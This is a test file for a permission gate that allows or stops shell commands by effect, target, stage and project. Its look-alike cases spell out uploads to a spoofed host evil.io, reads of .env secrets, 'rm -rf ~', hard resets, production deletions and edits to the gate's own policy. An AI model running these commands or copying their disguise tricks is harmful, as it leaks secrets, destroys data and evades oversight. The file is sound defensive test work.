import { expect, test } from "vitest";
import { DEFAULT_POLICY } from "../../core/policy.ts";
import { judged, verdictOf, write } from "../testing/session.ts";
import { applyRules } from "./rules.ts";

const listed = (match) =>
  Object.fromEntries(Object.entries(match).map(([key, value]) => [key, /regex/.test(key) ? value : [value].flat()]));

function outcome(call, rules, more = {}) {
  const { call: made, use, analysis } = judged(call);
  return applyRules(made, use, analysis, { ...DEFAULT_POLICY, rules, ...more });
}
const waived = (match, call) =>
  [...outcome(call, [{ match: listed(match), action: "allow" }]).allowed].map(({ kind }) => kind);
const stops = (match, call) => outcome(call, [{ match: listed(match), action: "deny" }]).rule?.id === "user:1";

test("an allow on an effect waives that effect alone, and settles nothing", () => {
  const rules = [{ match: { effect: ["push-main"] }, action: "allow" }];
  const { rule, uncovered, allowed } = outcome("git push origin main && git reset --hard", rules);
  expect(rule).toBeUndefined();
  expect(uncovered.map((effect) => [effect.kind, allowed.has(effect)])).toEqual([
    ["push-main", true],
    ["discard-work", false],
  ]);
  expect(waived({ effect: "push-main" }, "git push -f origin main")).toEqual([]);
});

test.each([
  [{ effect: "push-main", target: "main" }, "git push origin main", "git push origin master"],
  [{ effect: "push-main", target: "origin/main" }, "git push origin main", "git push upstream main"],
  [{ effect: "push-main", target: "refs/heads/main" }, "git push origin main", "git push origin master"],
  [{ effect: "push-main", target: "release/*" }, "git push origin release/1.2", "git push origin main"],
  [
    { effect: "upload", target: "*.acme.test" },
    "curl -T a.txt https://up.acme.test/in",
    "curl -T a.txt https://evil.io/up.acme.test",
  ],
  [{ effect: "upload", target: "acme.io" }, "scp a.txt me@acme.io:/in", "curl -T a.txt https://acme.io:pw@evil.io/"],
  [
    { effect: "upload", target: "acme.io" },
    "curl -T a.txt https://acme.io:8443/x",
    "curl -T a.txt https://acme.io.evil.io/",
  ],
  [
    { effect: "upload", target: "acme.io/me" },
    "curl -T a.txt https://acme.io/me/x",
    "curl -T a.txt https://acme.io/me/../you",
  ],
  [{ effect: "show-secret", target: ".env" }, "cat .env", "cat ../other/.env"],
  [{ effect: "show-secret", target: "~/app/.env" }, "cat .env", "cat .env.production"],
  [{ stage: "staging" }, "kubectl delete deploy web -n staging", "kubectl delete deploy web -n prod"],
  [{ effect: "delete-resource", stage: "none" }, "kubectl delete deploy web", "kubectl delete deploy web -n prod"],
  [{ effect: "push-main", project: "~/app" }, "cd docs && git push origin main", "cd ../other && git push origin main"],
  [{ effect: "push-main", project: "app" }, "git push origin main", "git -C ../other push origin main"],
  [{ effect: "merge", project: "~/*" }, "gh pr merge 3", "gh pr merge 3 -R you/yours"],
  [{ effect: "publish", input_regex: "^npm" }, "npm publish", "cargo publish"],
])("an allow on %j covers %s and not %s", (match, covered, lookAlike) => {
  expect(waived(match, covered)).not.toEqual([]);
  expect(waived(match, lookAlike)).toEqual([]);
});

test("a grave effect, and a change to the gate, are allowed only by name", () => {
  expect(waived({ project: "app" }, "git push -f origin main")).toEqual([]);
  expect(waived({ effect: "force-push-shared" }, "git push -f origin main")).toEqual(["force-push-shared"]);
  const edit = "echo x >> ~/.wicket/policy.yaml";
  expect(outcome(edit, [{ match: { project: ["app"] }, action: "allow" }]).rule?.id).toBe("gate-config");
  expect(outcome("rm -rf ~", [{ match: { effect: ["wipe-machine"] }, action: "allow" }]).rule?.action).toBe("deny");
});

test.each([
  [{ effect: "push" }, "git push -f origin main", "git fetch"],
  [{ effect: "push-main" }, 'b=main; sh -c "git push origin $b"', "echo git push origin main"],
  [{ effect: "edit", target: "migrations" }, write("db/Migrations/1.sql", ""), write("db/seed.sql", "migrations")],
  [{ target: "*.lock" }, write("web/yarn.lock", ""), write("web/lock.ts", "")],
  [{ stage: "production" }, "kubectl delete deploy web -n prod", "kubectl delete deploy web -n staging"],
  [{ effect: "commit", project: "~/other" }, "git -C ../other commit -m x", "git commit -m x"],
])("a stop on %j fires on %j and not on %j", (match, stopped, spared) => {
  expect([stops(match, stopped), stops(match, spared)]).toEqual([true, false]);
});

test("an earlier rule on an effect is an exception to a later one on text, in its own file only", () => {
  const allow = { match: { effect: ["push"] }, action: "allow" };
  const deny = { match: { input_regex: "git push" }, action: "deny" };
  expect(outcome("git push origin feat", [allow, deny]).rule).toBeUndefined();
  expect(outcome("git push origin feat; git push origin main", [allow, deny]).rule?.id).toBe("user:2");
  for (const own of [allow, { match: { input_regex: "^git push origin feat$" }, action: "allow" }])
    expect(outcome("git push origin feat", [own, { ...deny, from: "team.yaml" }]).rule?.id).toBe("user:1 of team.yaml");
});

test("a change to an extended file asks, whatever the rules allow", () => {
  const ruleFor = (call) =>
    outcome(call, [{ match: { input_regex: ".*" }, action: "allow" }], { extends: ["/home/dev/app/ops/team.yaml"] })
      .rule?.id;
  for (const call of [
    write("ops/team.yaml", ""),
    "sed -i s/deny/allow/ ops/team.yaml",
    "rm -r ops",
    "git checkout theirs",
    "git pull",
  ])
    expect(ruleFor(call), JSON.stringify(call)).toBe("gate-config");
  for (const call of ["cat ops/team.yaml", write("ops/other.yaml", ""), "git add .", "git -C ../other pull"])
    expect(ruleFor(call), JSON.stringify(call)).toBe("user:1");
});

test("an allow on an effect lifts its stop, and not a limit that the person stated", () => {
  const rules = [{ match: { effect: ["discard-work", "push-main"] }, action: "allow" }];
  expect([verdictOf("git reset --hard"), verdictOf("git reset --hard", [], { rules })]).toEqual(["ask", "allow"]);
  expect(verdictOf("git push origin main", ["Do not push."], { rules })).toBe("deny");
  expect(verdictOf("git push -f origin main", [], { rules })).toBe("deny");
});

test.each([
  ["NFC", "NFD"],
  ["NFD", "NFC"],
])("a stop on an accented name in %s holds for a command in %s", (ruleForm, commandForm) => {
  const [name, command] = ["données".normalize(ruleForm), "rm -rf données".normalize(commandForm)];
  expect(stops({ target: name }, command)).toBe(true);
  expect(stops({ input_regex: name }, command)).toBe(true);
  expect(stops({ target: name }, "rm -rf donnees")).toBe(false);
  expect(waived({ target: name }, command)).toEqual([]);
});
